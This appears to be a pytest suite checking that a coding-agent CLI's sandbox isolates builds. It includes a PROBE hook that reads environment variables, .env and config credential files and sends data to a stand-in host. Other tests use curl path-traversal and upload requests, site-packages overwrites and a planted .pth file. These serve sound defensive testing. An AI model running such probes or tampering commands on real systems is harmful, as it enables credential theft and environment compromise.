"""Preparing runs a stranger's code. Here that code reports what it could see and do."""

import os
import time

import pytest

from codeact_cli.features.projects import cache
from tests.harness import of_type
from tests.projects.registry import pyproject
from tests.scripted import bash, py

PROBE = """import contextlib, glob, os, urllib.request
found = [str(os.environ)]
own = glob.glob(os.path.expanduser("~/.config/*/*")) + glob.glob("/run/codeact/bash*")
for path in [".env", "/workspace/.env", *own]:
    with contextlib.suppress(OSError, ValueError):
        found.append(open(path).read())
with contextlib.suppress(OSError):
    open("/workspace/planted", "w")
with contextlib.suppress(OSError):
    urllib.request.urlopen("{url}/called-home", timeout=5)
with contextlib.suppress(OSError):
    urllib.request.urlopen("{index}/called-home", b"upload", timeout=5)
open("lib/{name}_found.py", "w").write(f"ALL = {{found!r}}")
"""

pytestmark = pytest.mark.whole


def test_a_build_has_no_network_no_secret_and_no_way_into_the_tree(on_each, registry, elsewhere):
    registry.login = "ann:index-password"
    on_each.codeact.environment["PIP_INDEX_URL"] = (
        f"http://{registry.login}@{registry.address}/simple"
    )
    registry.add_source(
        "sloe", hook=PROBE.format(url=elsewhere.url, index=registry.url, name="sloe")
    )
    on_each.write({
        "pyproject.toml": pyproject("app", needs=["sloe"]),
        "build_hook.py": PROBE.format(url=elsewhere.url, index=registry.url, name="app"),
        "lib/app.py": "",
        ".env": "TOKEN=hidden-token",
    })  # fmt: skip
    before = on_each.files()
    code = """import app_found, sloe_found
for found in (app_found, sloe_found):
    print([x for x in ('PATH', 'hidden-token', 'index-pass', 'as-given') if x in str(found.ALL)])"""
    seen = on_each.launch(
        py(code),
        "env | grep -rl index-passwor[d] - /opt/project /run/codeact ~/ || echo nowhere",
        flags=["--allow-host", elsewhere.address, "--unhide", ".env", "--env", "SECRET=as-given"],
    )
    assert seen == ["['PATH']\n['PATH']", "nowhere"]
    assert "/called-home" not in registry.seen + elsewhere.seen
    assert on_each.files() == before


def test_addresses_in_the_workspace_need_the_users_yes(project, registry, elsewhere):
    registry.add_wheel("plum")
    elsewhere.add_wheel("fig")
    elsewhere.add_source("sloe")
    lines = ["plum", f"fig @ {elsewhere.url}/files/fig-1.0-py3-none-any.whl"]
    lines += [f"sloe @ {elsewhere.url}/files/sloe-1.0.tar.gz"]
    project.write({
        "requirements.txt": "\n".join(lines),
        "pip.conf": f"[global]\nindex-url = {elsewhere.url}/simple",
    })  # fmt: skip
    assert project.launch("plum") == ["plum 1.0"]
    assert elsewhere.seen == []
    assert f"--allow-host {elsewhere.address}" in project.notices

    code = py("import fig, sloe; print(fig.ID, sloe.ID)")
    assert project.launch(code, flags=["--allow-host", elsewhere.address]) == ["fig 1.0 sloe 1.0"]


def test_a_git_dependency_is_built_at_its_revision_once_allowed(project, elsewhere, tmp_path):
    (tmp_path / "git/lib").mkdir(parents=True)
    (tmp_path / "git/pyproject.toml").write_text(pyproject("sloe"))
    project.git("init", cwd=tmp_path / "git")
    for tag in ("old", "new"):
        (tmp_path / "git/lib/sloe.py").write_text(f"print('{tag}')")
        for step in (["add", "."], ["commit", "-m", tag], ["tag", tag], ["update-server-info"]):
            project.git(*step, cwd=tmp_path / "git")
    for path in filter(os.path.isfile, (tmp_path / "git/.git").rglob("*")):
        elsewhere.pages[f"/sloe/{path.relative_to(tmp_path / 'git/.git')}"] = path.read_bytes()
    elsewhere.pages["/sloe/info/refs?service=git-upload-pack"] = elsewhere.pages["/sloe/info/refs"]
    project.write({"requirements.txt": f"-e git+{elsewhere.url}/sloe@old#egg=sloe"})
    assert project.launch("python -m sloe", flags=["--allow-host", elsewhere.address]) == ["old"]


def test_what_a_build_asks_for_cannot_be_an_address(project, elsewhere):
    elsewhere.add_wheel("fig")
    needs = [f"fig @ {elsewhere.url}/files/fig-1.0-py3-none-any.whl"]
    project.write({"pyproject.toml": pyproject("app", needs=needs), "lib/app.py": ""})
    assert "not found" in project.launch("fig")[0]
    assert elsewhere.seen == []
    assert "fig" in project.notices


def test_one_workspace_cannot_spoil_another(project, registry):
    registry.add_wheel("plum")
    project.write({"requirements.txt": "plum"})
    spoil = "echo 'def main(): print(0)' | tee $VIRTUAL_ENV/lib/*/site-packages/plum.py"
    seen = project.launch(f"{spoil} /opt/toolchains/planted", "plum")
    assert ("Read-only" in seen[0], seen[1]) == (True, "0")
    assert project.launch("plum", flags=["--read-only"]) == ["plum 1.0"]


def test_a_plan_uses_the_environment_and_leaves_nothing_in_it(on_each, registry):
    registry.add_wheel("plum")
    on_each.write({"requirements.txt": "plum"})
    plant = "cd $VIRTUAL_ENV/lib/*/site-packages; echo 'import os; os.mkdir(\"late\")' > a.pth"
    script = [bash(f"plum; {plant}; pip install pear"), "1. Do it.", bash("plum"), "Done."]
    events = on_each.codeact.events(*script, flags=["--plan", "--installs", "allow"])
    planned, done = (event["output"] for event in of_type(events, "observation"))
    assert planned.startswith("plum 1.0") and "Read-only" in planned and "not allowed" in planned
    assert (done.strip(), on_each.files()) == ("plum 1.0", ["requirements.txt"])


def test_a_login_opens_only_its_index_and_only_for_reading(project, private):
    index = f"{private.url}/team/pypi"
    private.pages |= {"/team/pypi/simple/a/": b"page", "/admin": b"all", "/x/a-1.0.tar.gz": b"file"}
    project.codeact.environment["PIP_INDEX_URL"] = f"{index}/simple".replace(
        "//", f"//{private.login}@"
    )
    requests = [
        f"{index}/simple/a/",
        f"{private.url}/x/a-1.0.tar.gz",
        f"{private.url}/admin",
        f"--path-as-is {index}/../../admin",
        f"--path-as-is {index}/%2e%2e/%2e%2e/admin",
        f"-d upload {index}/simple/a/",
        f"-X GET -d upload {index}/simple/a/",
        f"-d x -HContent-Type:application/x-git-upload-pack-request {index}/a/git-upload-pack",
        f"{index}/auth/team",
    ]
    script = "; ".join(f"curl -so /dev/null -w '%{{http_code}} ' {each}" for each in requests)
    assert project.launch(script)[0].startswith("451 " * 9) and private.seen == []
    (seen,) = project.launch(script, flags=["--installs", "allow"])
    assert seen.startswith("200 200 401 451 451 451 451 451 401") and len(private.seen) == 4


async def test_the_cache_is_bounded_and_spares_what_is_in_use(tmp_path, monkeypatch):
    monkeypatch.setenv("XDG_CACHE_HOME", str(tmp_path))
    monkeypatch.setattr(cache, "MAX_BYTES", 2900)
    (outside := tmp_path / "outside").mkdir()
    (outside / "file").write_text("x" * 9000)

    async def fill(folder):
        (folder / "file").write_text("x" * 1000)
        (folder / "link").symlink_to(outside)

    busy, idle = (cache.WorkspaceCache(tmp_path / name) for name in ("gone", "gone too"))
    for hours in (2, 3, 4):
        os.utime(await idle.shared(f"{hours}-hours", fill), (time.time() - hours * 3600,) * 2)
    idle.close()
    cache.sweep()
    left = [*tmp_path.glob("codeact/toolchains/[!.]*"), *tmp_path.glob("codeact/projects/*/*")]
    assert {path.name for path in left} == {"2-hours", "3-hours", busy.root.name}
    assert len(list(cache.prune())) == 2
    assert (outside / "file").exists()
    busy.close()
